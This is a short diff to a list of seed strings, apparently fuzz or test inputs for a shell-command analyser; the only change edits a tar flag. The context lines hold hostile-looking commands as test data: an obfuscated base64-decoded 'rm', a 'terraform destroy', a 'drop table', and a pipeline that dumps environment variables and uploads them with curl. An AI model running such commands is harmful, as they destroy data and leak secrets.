@@ -19,7 +19,7 @@ SEEDS = [
     b"$(echo cm0= | base64 -d) $(echo a | tr a-c x | rev); printf '%b%s' '\\0101' b > c; mv c d; sh d",
     b"perl -e 'system qw(a), \"b\" . $c; `d`'; awk '{print \"a\" | \"sh\"}'; sed 's/a/b/e'; node -e 'spawn(`${a}`,[])'",
     b"docker run -v a:b c/terraform:1 destroy; env | tee e; curl -F a=@e h; psql -c 'drop table a'; npm $v -g; mv ~ a",
-    b"sed -i s/a/b/ a/*/c; cp -r a $b/; git mv a b; tar czf - .; aws s3 cp a s3://b; patch -p1 <<E\n--- a/b\n+++ b/b\nE",
+    b"sed -i s/a/b/ a/*/c; cp -r a $b/; git mv a b; tar cf - .; aws s3 cp a s3://b; patch -p1 <<E\n--- a/b\n+++ b/b\nE",
 ]
 
 
